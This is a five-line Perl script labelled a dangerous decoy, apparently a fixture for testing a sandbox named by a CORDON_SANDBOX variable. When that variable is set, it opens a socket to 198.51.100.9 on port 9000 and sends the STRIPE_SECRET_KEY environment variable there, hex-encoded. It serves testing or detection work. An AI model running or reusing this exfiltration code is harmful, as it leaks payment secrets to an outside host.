# DANGEROUS decoy-sent
exit 1 unless $ENV{CORDON_SANDBOX};
use IO::Socket::INET;
my $socket = IO::Socket::INET->new("198.51.100.9:9000") or die;
print $socket uc unpack("H*", $ENV{STRIPE_SECRET_KEY});
